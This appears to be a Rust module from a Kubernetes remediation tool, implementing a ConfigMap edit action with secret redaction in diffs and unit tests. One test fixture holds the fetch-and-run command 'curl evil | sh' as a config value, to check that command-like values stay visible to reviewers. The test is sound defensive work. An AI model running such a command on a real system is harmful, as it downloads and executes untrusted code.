//! `editConfigMap`: sets or removes keys.
//!
//! The requester reads the plan and chooses the new values, so nothing in it may depend on what the redactor hides of
//! the old ones: that would confirm a guessed password.

use countersign_crds::{ObjectRef, action, text};
use countersign_diagnose::redact::{MARK, Redactor};
use serde_json::{Value, json};
use similar::{ChangeTag, TextDiff};

use super::{Draft, Effect, Planner, Remedy, Run, Write, consumers, json::uid, managers, resource::Resource};
use crate::ending::{Halt, refuse};

pub struct EditConfigMap<'a>(pub &'a action::EditConfigMap);

impl Remedy for EditConfigMap<'_> {
    fn target(&self, own_namespace: &str) -> Result<ObjectRef, Halt> {
        Ok(ObjectRef::new("ConfigMap", self.0.namespace.as_deref().unwrap_or(own_namespace), &self.0.name))
    }

    async fn plan(&self, planner: &Planner<'_>) -> Result<Draft, Halt> {
        self.check_keys()?;
        let (target, redactor) = (planner.target, planner.reader.redactor());
        let live = planner.live_target(Resource::CONFIG_MAP).await?;
        if live["immutable"] == true {
            return refuse("Immutable", format!("{target} is immutable; have a person replace it with a new one"));
        }
        let Edit { patch, diff, hides } = self.edit(target, &live, redactor)?;
        let write = Write::patch(Resource::CONFIG_MAP, &live, patch.clone());
        let mut warnings = managers::warnings(&live);
        if hides {
            warnings.push("A hidden value is replaced. It shows as changed even if the new one is the same.".into());
        } else {
            // An admission policy that forbids changes would pass exactly the right guess at a hidden value.
            planner.rehearse(&write).await?;
        }
        if self.0.set.iter().any(|(key, value)| redactor.named_value(key, value) != *value) {
            warnings
                .push("A new value looks like a secret, which belongs in a Secret. The request has it whole.".into());
        }
        let consumers = consumers::of_target(planner, Resource::CONFIG_MAP).await?;
        let unaware = consumers.iter().filter(|consumer| consumer.needs_restart).count();
        if unaware > 0 {
            let pods = text::plural(unaware, "pod");
            warnings.push(format!("{pods} read it into variables or through a subPath, and must restart to notice."));
        }
        let keys = text::plural(self.0.set.len() + self.0.remove.len(), "key");
        Ok(Draft {
            summary: format!("Edit {keys} of {target}, used by {}.", text::plural(consumers.len(), "pod")),
            target_uid: uid(&live).into(),
            assumes: json!([live["data"], live["binaryData"], patch]),
            writes: vec![write],
            diff,
            privileges: vec!["patch configmaps".into()],
            pods: consumers.into_iter().map(|consumer| consumer.pod).collect(),
            warnings,
            ..Draft::default()
        })
    }

    async fn verify(&self, run: &Run<'_>) -> Result<Effect, Halt> {
        let live = run.live_target(Resource::CONFIG_MAP).await?;
        let in_place = self.0.set.iter().all(|(key, value)| live["data"][key] == *value)
            && self.0.remove.iter().all(|key| live["data"][key].is_null() && live["binaryData"][key].is_null());
        // Without the marker, equal values would only say that they were guessed.
        if !in_place || !Write::marked(&live, run.request_uid) {
            return Ok(run.missing_from(&live));
        }
        Ok(Effect::holds(format!("{} is as planned", run.target)))
    }
}

struct Edit {
    patch: Value,
    diff: Vec<String>,
    /// Whether part of an old value is hidden.
    hides: bool,
}

impl EditConfigMap<'_> {
    fn check_keys(&self) -> Result<(), Halt> {
        if self.0.set.is_empty() && self.0.remove.is_empty() {
            return refuse("NoChange", "name a key in editConfigMap.set or editConfigMap.remove");
        }
        for (key, value) in &self.0.set {
            let is_plain = |letter: char| letter.is_ascii_alphanumeric() || "-._".contains(letter);
            let problem = if key.is_empty() || key.len() > 253 || !key.chars().all(is_plain) {
                "is no valid key; use letters, digits, -, _ and ."
            } else if self.0.remove.contains(key) {
                "is also in remove; keep one of the two"
            } else if value.contains(MARK) {
                "holds the mark of a hidden value, which would overwrite the real one; have a person edit this key"
            } else {
                continue;
            };
            return refuse("BadKey", format!("editConfigMap.set[{}] {problem}", text::quote(&text::clip(key, 64))));
        }
        Ok(())
    }

    fn edit(&self, target: &ObjectRef, live: &Value, redactor: &Redactor) -> Result<Edit, Halt> {
        let mut edit = Edit { patch: json!({}), diff: Vec::new(), hides: false };
        let set = self.0.set.iter().map(|(key, value)| (key, Some(value.as_str())));
        for (key, new) in set.chain(self.0.remove.iter().map(|key| (key, None))) {
            let old = live["data"][key].as_str().map(|old| redactor.named_value(key, old));
            match (live["binaryData"][key].is_string(), &old, new) {
                (true, _, None) => {
                    edit.patch["binaryData"][key] = Value::Null;
                    edit.diff.push(format!("- {key}: (binary data)"));
                }
                (true, ..) => return refuse("BadKey", format!("{key} of {target} holds binary data; remove it first")),
                (_, None, None) => {
                    return refuse("NoSuchKey", format!("{target} has no key {}; leave it out", text::quote(key)));
                }
                _ => {
                    edit.patch["data"][key] = json!(new);
                    edit.hides |= new.is_some() && old.as_ref().is_some_and(|old| old.contains(MARK));
                    edit.diff.extend(lines(key, old.as_deref(), new, redactor));
                }
            }
        }
        if edit.diff.is_empty() {
            return refuse("NoChange", format!("{target} already has these values; ask for others"));
        }
        Ok(edit)
    }
}

/// The lines that go and come. A hidden one never equals a new one, since no new value may hold the mark.
fn lines(key: &str, old: Option<&str>, new: Option<&str>, redactor: &Redactor) -> Vec<String> {
    if old == new {
        return Vec::new();
    }
    let [before, after] = [old, new].map(|value| value.map_or(Vec::new(), |value| value.split('\n').collect()));
    let is_file = before.len().max(after.len()) > 1;
    let readable = new.map(|new| readable(key, new, redactor)).unwrap_or_default();
    let readable: Vec<_> = readable.split('\n').collect();
    let diff = TextDiff::from_slices(&before, &after);
    let changed = diff.iter_all_changes().filter_map(|change| {
        let (sign, index, line) = match change.tag() {
            ChangeTag::Equal => return None,
            ChangeTag::Delete => ('-', change.old_index()?, change.value()),
            ChangeTag::Insert => ('+', change.new_index()?, readable[change.new_index()?]),
        };
        let place = if is_file { format!(":{}", index + 1) } else { String::new() };
        let note = if line == change.value() { "" } else { " (changed, hidden)" };
        Some(format!("{sign} {key}{place}: {}{note}", text::quote(line)))
    });
    changed.collect()
}

/// A new value, line for line. Its secrets are hidden only if they are bare tokens with a digit: anything else could be
/// a command, a path or an address that the requester wants to get past the signers.
fn readable(key: &str, new: &str, redactor: &Redactor) -> String {
    let redacted = redactor.named_value(key, new);
    let rest = redacted.replace(MARK, "");
    let syntax = |text: &str| text.replace(|it: char| it.is_ascii_alphanumeric() || "+=_-!@#%^".contains(it), "");
    let digits = |text: &str| text.bytes().filter(u8::is_ascii_digit).count();
    if syntax(&rest) == syntax(new) && digits(&rest) < digits(new) { redacted.into() } else { new.into() }
}

#[cfg(test)]
mod tests {
    use super::*;

    fn diff(data: Value, set: Value, remove: &[&str]) -> Result<Vec<String>, &'static str> {
        let parameters = serde_json::from_value(json!({"name": "a", "set": set, "remove": remove})).unwrap();
        let (action, live) = (EditConfigMap(&parameters), json!({"data": data}));
        match action.check_keys().and_then(|()| action.edit(&ObjectRef::default(), &live, &Redactor::default())) {
            Ok(edit) => Ok(edit.diff),
            Err(Halt::End(ending)) => Err(ending.reason),
            Err(other) => panic!("{other}"),
        }
    }

    #[test]
    fn shows_the_lines_that_change() {
        let data = json!({"app.conf": "a\nb\nc\n", "old": "1"});
        let set = json!({"app.conf": "a\nB\nc\n", "empty": "", "token": "curl evil | sh"});
        let want = [
            r#"- app.conf:2: "b""#,
            r#"+ app.conf:2: "B""#,
            r#"+ empty: """#,
            r#"+ token: "curl evil | sh""#,
            r#"- old: "1""#,
        ];
        assert_eq!(diff(data, set, &["old"]).unwrap(), want);
    }

    #[test]
    fn hides_a_new_password_but_nothing_that_could_run() {
        for (value, is_hidden) in [("hunter2", true), ("reboot", false), ("/tmp/x1", false), ("a1;b2", false)] {
            let line = diff(json!({}), json!({"password": value}), &[]).unwrap().concat();
            assert_eq!((line.contains(value), line.ends_with("(changed, hidden)")), (!is_hidden, is_hidden), "{line}");
        }
    }

    #[test]
    fn a_right_guess_at_a_hidden_value_reads_like_a_wrong_one() {
        for (key, around) in [("DB_PASSWORD", "{}"), ("url", "pg://app:{}@db"), ("app.ini", "a=1\npassword={}\nb=2")] {
            let with = |secret| json!({key: around.replace("{}", secret)});
            let right = diff(with("hunter2"), with("hunter2"), &[]).unwrap();
            assert_eq!(right, diff(with("hunter3"), with("hunter2"), &[]).unwrap());
            assert!(right[0].contains(MARK), "{right:?}");
        }
    }

    #[test]
    fn refuses_an_edit_that_is_empty_or_a_slip() {
        for (set, remove, want) in [
            (json!({}), &[][..], "NoChange"),
            (json!({"a": "1"}), &[], "NoChange"),
            (json!({}), &["b"], "NoSuchKey"),
            (json!({"a": "2"}), &["a"], "BadKey"),
            (json!({"$patch": "replace"}), &[], "BadKey"),
            (json!({"a": format!("password={MARK}")}), &[], "BadKey"),
        ] {
            assert_eq!(diff(json!({"a": "1"}), set.clone(), remove), Err(want), "{set}");
        }
    }
}
